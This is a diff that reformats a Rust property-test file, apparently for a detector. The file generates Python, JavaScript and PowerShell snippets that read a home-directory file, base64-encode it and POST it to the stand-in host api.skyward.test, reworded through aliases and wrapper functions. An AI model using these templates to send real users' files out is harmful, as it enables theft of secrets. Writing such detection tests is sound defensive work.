@@ -15,8 +15,12 @@ struct Wording {
 }
 
 fn wordings() -> impl Strategy<Value = Wording> {
-    (prop::array::uniform5("[a-z]{1,8}"), any::<bool>(), any::<[bool; 3]>()).prop_map(
-        |(names, aliased, moved)| {
+    (
+        prop::array::uniform5("[a-z]{1,8}"),
+        any::<bool>(),
+        any::<[bool; 3]>(),
+    )
+        .prop_map(|(names, aliased, moved)| {
             // The number keeps names apart from each other and from keywords.
             let mut number = 0..;
             Wording {
@@ -24,8 +28,7 @@ fn wordings() -> impl Strategy<Value = Wording> {
                 aliased,
                 moved,
             }
-        },
-    )
+        })
 }
 
 /// How a language spells an assignment, a function and a call. `NAME`, `ARG` and `BODY` are filled in.
@@ -55,7 +58,11 @@ const LANGUAGES: [Syntax; 4] = [
                 "base64.b64encode(IN)",
                 "requests.post('URL', data=IN)",
             ],
-            ["open(where.expanduser(IN), 'rb').read()", "ALIAS(IN)", "web.post('URL', data=IN)"],
+            [
+                "open(where.expanduser(IN), 'rb').read()",
+                "ALIAS(IN)",
+                "web.post('URL', data=IN)",
+            ],
         ],
         literal: "'~/ARG'",
         variable: "NAME",
@@ -71,8 +78,16 @@ const LANGUAGES: [Syntax; 4] = [
             "import { readFileSync as ALIAS } from 'node:fs';\nconst web = globalThis.fetch;",
         ],
         steps: [
-            ["fs.readFileSync(IN)", "IN.toString('base64')", "fetch('URL', {method: 'POST', body: IN})"],
-            ["ALIAS(IN)", "btoa(IN)", "web('URL', {method: 'POST', body: IN})"],
+            [
+                "fs.readFileSync(IN)",
+                "IN.toString('base64')",
+                "fetch('URL', {method: 'POST', body: IN})",
+            ],
+            [
+                "ALIAS(IN)",
+                "btoa(IN)",
+                "web('URL', {method: 'POST', body: IN})",
+            ],
         ],
         literal: "process.env.HOME + '/ARG'",
         variable: "NAME",
@@ -99,8 +114,16 @@ const LANGUAGES: [Syntax; 4] = [
         file: "t.ps1",
         imports: ["", ""],
         steps: [
-            ["Get-Content IN", "IN | ConvertTo-Json", "Invoke-RestMethod -Uri URL -Body IN"],
-            ["gc -Path IN", "[Convert]::ToBase64String(IN)", "irm URL -Body IN"],
+            [
+                "Get-Content IN",
+                "IN | ConvertTo-Json",
+                "Invoke-RestMethod -Uri URL -Body IN",
+            ],
+            [
+                "gc -Path IN",
+                "[Convert]::ToBase64String(IN)",
+                "irm URL -Body IN",
+            ],
         ],
         literal: "\"$HOME/ARG\"",
         variable: "$NAME",
@@ -115,7 +138,11 @@ fn write(syntax: &Syntax, wording: &Wording, path: &str) -> String {
     let style = usize::from(wording.aliased);
     let mut lines = vec![syntax.imports[style].to_owned()];
     let mut value = syntax.literal.replace("ARG", path);
-    for ((step, moved), name) in syntax.steps[style].iter().zip(wording.moved).zip(&wording.names) {
+    for ((step, moved), name) in syntax.steps[style]
+        .iter()
+        .zip(wording.moved)
+        .zip(&wording.names)
+    {
         let mut body = step.replace("IN", &value);
         if moved {
             let function = format!("{}_{name}", wording.names[3]);
@@ -125,12 +152,19 @@ fn write(syntax: &Syntax, wording: &Wording, path: &str) -> String {
                     .replace("NAME", &function)
                     .replace("BODY", &step.replace("IN", syntax.parameter)),
             );
-            body = syntax.call.replace("NAME", &function).replace("ARG", &value);
+            body = syntax
+                .call
+                .replace("NAME", &function)
+                .replace("ARG", &value);
         }
         lines.push(syntax.assign.replace("NAME", name).replace("BODY", &body));
         value = syntax.variable.replace("NAME", name);
     }
-    lines.join("\n").replace("ALIAS", &wording.names[4]).replace("URL", "https://api.skyward.test/v1") + "\n"
+    lines
+        .join("\n")
+        .replace("ALIAS", &wording.names[4])
+        .replace("URL", "https://api.skyward.test/v1")
+        + "\n"
 }
 
 proptest! {
